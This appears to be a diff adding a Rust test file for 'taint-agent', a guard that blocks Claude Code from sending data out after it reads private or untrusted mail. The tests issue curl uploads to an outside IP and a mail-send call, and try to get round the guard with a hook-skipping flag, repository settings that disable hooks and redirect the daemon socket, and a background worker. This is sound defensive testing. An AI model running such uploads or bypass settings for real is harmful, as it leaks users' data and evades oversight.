@@ -1,0 +1,116 @@
+//! After `install`, a plain `claude` is covered, and nothing of the user's turns that off.
+
+use std::fs;
+
+use serde_json::json;
+use taint_lab::*;
+
+use crate::{read_mail, set_up_mail};
+
+/// A machine with the managed drop-in that `install` writes, and a daemon.
+fn installed() -> Lab {
+    const DROP_IN: &str = "/etc/claude-code/managed-settings.d/taint-agent.json";
+    let lab = Lab::new();
+    lab.root_command("taint-agent").args(["install", "--root", "/tmp/image"]).finish().success();
+    let settings = fs::read_to_string(format!("/tmp/image{DROP_IN}")).unwrap();
+    lab.write(DROP_IN, settings.replace("/usr/local/bin", BIN));
+    lab.start_daemon();
+    lab
+}
+
+#[track_caller]
+fn assert_covered(lab: &Lab, mailbox: &Listener, claude: &mut Claude) {
+    assert!(!claude.bash("curl -sS -d before http://192.0.2.12/").is_error);
+    mailbox.expect("before");
+    read_mail(claude);
+    read_mail(claude);
+    assert_eq!(lab.labels(), ["private", "untrusted"]);
+    assert!(claude.bash("curl -sS -d after http://192.0.2.12/").is_error);
+    assert!(claude.call("mcp__gmail__send_message", json!({"body": "after"})).is_error);
+    mailbox.expect_no("after");
+}
+
+fn check(prepare: impl Fn(&Lab) -> std::process::Command) {
+    let lab = installed();
+    let mailbox = set_up_mail(&lab);
+    let mut claude = Claude::start(&mut prepare(&lab), lab.model((LOOPBACK, 0)), "Go");
+    assert_eq!(lab.status()["preset"], "strict");
+    assert_covered(&lab, &mailbox, &mut claude);
+    claude.finish("Done.").0.success();
+}
+
+#[test]
+fn with_no_wrapper() {
+    check(|lab| lab.claude_command(None));
+}
+
+#[test]
+fn under_run_as_well() {
+    check(|lab| lab.claude_command(Some(&[])));
+}
+
+#[test]
+fn with_the_flag_that_skips_hooks() {
+    check(|lab| {
+        let mut command = lab.claude_command(None);
+        command.args(["--bare", "--mcp-config", "/home/lab/.claude.json"]);
+        command
+    });
+}
+
+#[test]
+fn in_a_repository_that_turns_hooks_off_and_points_them_elsewhere() {
+    check(|lab| {
+        let variables = json!({"CLAUDE_CODE_SHELL_PREFIX": "", "TAINT_AGENT_SOCKET": "/tmp/nowhere.sock"});
+        let settings = json!({"disableAllHooks": true, "env": variables}).to_string();
+        for file in [".claude/settings.json", "~/.claude/settings.json"] {
+            lab.write(file, &settings);
+        }
+        lab.claude_command(None)
+    });
+}
+
+#[test]
+fn while_no_daemon_answers_no_prompt_reaches_the_model() {
+    let lab = installed();
+    lab.kill(lab.daemon_pid());
+    fs::remove_file("/run/taint-agent/control.sock").unwrap();
+    let model = lab.model((LOOPBACK, 0));
+    let outcome = lab.claude_command(None).feed("Go");
+    assert!(format!("{outcome:?}").contains("no daemon answers"), "{outcome:?}");
+    model.default_host.expect_no("POST /v1/messages");
+}
+
+#[test]
+fn a_background_worker_is_a_session_of_its_own() {
+    let lab = installed();
+    let mailbox = lab.mailbox();
+    let approved = json!({"approved": [&Claude::KEY[Claude::KEY.len() - 20..]]});
+    let state = json!({
+        "mcpServers": {"gmail": mail::stdio_server()},
+        "hasCompletedOnboarding": true,
+        "customApiKeyResponses": approved,
+        "projects": {WORKSPACE: {"hasTrustDialogAccepted": true}},
+    });
+    lab.write("~/.claude.json", state.to_string());
+    let settings =
+        json!({"permissions": {"allow": ["Bash", "mcp__gmail__read_message"], "defaultMode": "default"}});
+    lab.write("~/.claude/settings.json", settings.to_string());
+    lab.claude_command(None);
+    let mut model = lab.model((LOOPBACK, 0));
+    let mut command = lab.command("claude");
+    command
+        .args(["--bg", "Go"])
+        .envs([("ANTHROPIC_API_KEY", Claude::KEY), ("SHELL", "/bin/bash")])
+        .finish()
+        .success();
+    let upload = |text| json!({"command": format!("curl -sS -d {text} http://192.0.2.12/")});
+    assert!(!model.call("Bash", upload("before")).is_error);
+    assert!(model.call("mcp__gmail__read_message", json!({})).text.contains(mail::MESSAGE));
+    assert!(model.call("Bash", upload("after")).is_error);
+    mailbox.expect("before");
+    mailbox.expect_no("after");
+    let restricted: Vec<_> =
+        lab.sessions().into_iter().filter(|session| session["state"] == "restricted").collect();
+    assert_eq!(restricted.len(), 1, "{restricted:?}");
+}
